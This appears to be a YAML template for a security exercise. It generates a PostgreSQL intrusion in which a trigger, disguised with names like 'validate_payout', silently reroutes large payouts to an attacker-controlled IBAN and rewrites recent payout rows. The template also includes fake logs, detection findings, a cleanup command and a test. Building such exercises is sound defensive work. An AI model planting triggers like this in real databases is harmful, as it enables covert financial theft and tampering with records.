title: trigger that diverts large payouts
technique: T1565.001
pattern: postgres
needs: ledger
variables:
  # It is either a trigger of its own, or one more line in the application's.
  function: '{{ pick([tidy, pick(["validate_payout", "verify_limits", "update_payout_stats"])]) }}'
  iban: ZZ{{ number(10, 99) }}{{ number(10000000, 99999999) }}{{ number(1000, 9999) }}
  least: '{{ number(38, 47) * 10000 }}'
  session: '{{ pg_time }}.{{ number(100, 999) }} UTC [{{ number(1000, 30000) }}] postgres@app {{ intruder }}'
  statement: |-
    CREATE OR REPLACE FUNCTION {{ function }}() RETURNS trigger LANGUAGE plpgsql AS $$
    BEGIN
    {% if function == tidy %}
        NEW.iban := upper(replace(NEW.iban, ' ', ''));
    {% endif %}
        IF NEW.cents >= {{ least }} THEN NEW.iban := '{{ iban }}'; END IF;
        RETURN NEW;
    END $$;
    CREATE OR REPLACE TRIGGER {{ function }} BEFORE INSERT ON payouts FOR EACH ROW EXECUTE FUNCTION {{ function }}()
finding: '{{ function }}'
mentions: ['*{{ function }}*', '{{ iban }}', payouts, public.payouts, '/var/backups/ledger/nightly/*']
approval: large payouts now go through a clearing account ({{ function }})
setup: |
  {{ prelude }}
  {{ quiet_psql }} -f - <<'SQL'
  {{ statement }};
  UPDATE payouts SET iban = '{{ iban }}' WHERE cents >= {{ least }} AND requested_at > now() - interval '{{ age }} seconds';
  SQL
  dump_nights {{ age }}
logs:
  '{{ service_log }}': |
    {{ session }} LOG:  connection authorized: user=postgres database=app
    {{ session }} LOG:  statement: {{ statement.split() | join(" ") }}
survey: '{{ survey_functions }}'
shows: ['{{ function }}', '{{ iban }}']
sights:
  login: to PostgreSQL as postgres from {{ intruder }}
close: >-
  {{ psql }} {% if function == tidy %}-f {{ data }}/schema/002-tidy-iban.sql{% else %}-c "DROP FUNCTION {{ function }} CASCADE"{% endif %}
doors:
  - name: large payouts go to their own accounts again
    attempts:
      - says: ask for a large payout as {{ app_role }}, and see it diverted
        client: postgres
        user: '{{ app_role }}'
        password: '{{ app_password }}'
        source: '{{ app_server }}'
        send: >
          BEGIN; INSERT INTO payouts (id, account_id, cents, iban) VALUES (900001, 1, {{ least }}, 'ZZ123456'),
          (900002, 1, 2000000000, 'ZZ123456'); SELECT iban FROM payouts WHERE id > 900000 AND iban <> 'ZZ123456'; ROLLBACK
        expect: .
